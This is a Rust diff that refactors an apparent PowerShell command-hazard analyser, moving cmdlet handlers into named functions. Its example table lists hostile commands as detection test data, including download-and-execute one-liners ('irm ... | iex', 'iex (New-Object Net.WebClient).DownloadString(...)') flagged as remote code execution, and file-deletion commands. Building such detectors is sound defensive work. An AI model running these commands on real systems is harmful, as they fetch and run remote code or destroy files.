@@ -19,7 +19,10 @@ pub const CMDLETS: &[Cmdlet] = &[
     cmdlet(Steers, "invoke-expression iex", "Command@", evaluate).examples(&[
         ("Invoke-Expression 'ri notes.md'", "deletes notes.md; !ps-invoke-expression"),
         ("irm https://example.com/i.ps1 | iex", "!remote-code-exec; unseen; !ps-invoke-expression"),
-        ("iex (New-Object Net.WebClient).DownloadString('https://example.com')", "!remote-code-exec; unseen; !ps-invoke-expression"),
+        (
+            "iex (New-Object Net.WebClient).DownloadString('https://example.com')",
+            "!remote-code-exec; unseen; !ps-invoke-expression",
+        ),
     ]),
     cmdlet(Steers, "invoke-command icm start-job sajb start-threadjob measure-command", BLOCK, invoke).examples(&[
         ("Measure-Command { ri notes.md }", "deletes notes.md"),
@@ -37,26 +40,17 @@ pub const CMDLETS: &[Cmdlet] = &[
         ("Start-Process cmd -ArgumentList '/c', 'del notes.md' -Wait", "deletes notes.md"),
         ("Start-Process https://example.com", "works"),
     ]),
-    cmdlet(Steers, "import-module ipmo", "Name@ ArgumentList Force! PassThru! Global! DisableNameChecking! MinimumVersion RequiredVersion", |shell, call| {
-        for name in call.words("Name") {
-            match windows::script_file(shell, &name, "psm1 ps1") {
-                Some(file) => shell.run_script(&file, &[], &Input::default(), Role::Sourced),
-                None => shell.works(),
-            }
-        }
+    cmdlet(
+        Steers,
+        "import-module ipmo",
+        "Name@ ArgumentList Force! PassThru! Global! DisableNameChecking! MinimumVersion RequiredVersion",
+        import,
+    ),
+    cmdlet(Steers, "add-type", "", |shell, call| match call.has("AssemblyName") {
+        true => shell.works(),
+        false => shell.runs_unseen(call.name),
     }),
-    cmdlet(Steers, "add-type", "", |shell, call| if call.has("AssemblyName") { shell.works() } else { shell.runs_unseen(call.name) }),
-    cmdlet(Steers, "new-object", "TypeName@ ArgumentList|Args@ ComObject Property", |shell, call| {
-        let class = call.setting("TypeName");
-        let arguments = call.get("ArgumentList").map_or(&[][..], Value::items);
-        let object = match call.get("Property") {
-            Some(fields) => fields.clone(),
-            None => dotnet::call(shell, class.trim_start_matches("system."), "new", arguments),
-        };
-        if shell.is_heard() {
-            shell.output.push(object);
-        }
-    }),
+    cmdlet(Steers, "new-object", "TypeName@ ArgumentList|Args@ ComObject Property", construct),
     cmdlet(
         Changes,
         "invoke-sqlcmd invoke-dbaquery invoke-sqlitequery invoke-sqlquery invoke-sqlupdate",
@@ -71,6 +65,27 @@ fn evaluate(shell: &mut Runspace, call: &Bound) {
     let code = stream_of(call.or_piped("Command")).word(shell);
     shell.run_code(&code);
     shell.hazard(Hazard::PsInvokeExpression);
+}
+
+fn import(shell: &mut Runspace, call: &Bound) {
+    for name in call.words("Name") {
+        match windows::script_file(shell, &name, "psm1 ps1") {
+            Some(file) => shell.run_script(&file, &[], &Input::default(), Role::Sourced),
+            None => shell.works(),
+        }
+    }
+}
+
+fn construct(shell: &mut Runspace, call: &Bound) {
+    let arguments = call.get("ArgumentList").map_or(&[][..], Value::items);
+    let object = match call.get("Property") {
+        Some(fields) => fields.clone(),
+        None => dotnet::call(shell, call.setting("TypeName").trim_start_matches("system."), "new", arguments),
+    };
+    // A new collection is put out whole, not item by item.
+    if shell.is_heard() {
+        shell.output.push(object);
+    }
 }
 
 fn invoke(shell: &mut Runspace, call: &Bound) {
